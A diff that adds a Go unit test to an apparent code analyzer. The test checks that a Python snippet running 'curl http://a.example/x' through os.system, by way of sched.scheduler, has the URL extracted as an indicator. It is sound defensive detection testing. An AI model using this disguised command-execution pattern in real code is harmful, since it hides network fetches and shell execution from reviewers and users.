@@ -103,3 +103,10 @@ import plug`)
 		t.Errorf("%+v", a)
 	}
 }
+
+func TestACallbacksArgumentsAreItsCommand(t *testing.T) {
+	a := classify.Analyze("import os, sched\nsched.scheduler().enter(0, 1, os.system, ('curl http://a.example/x',))")
+	if !slices.Equal(a.Indicators, []string{"http://a.example/x"}) {
+		t.Errorf("%+v", a)
+	}
+}
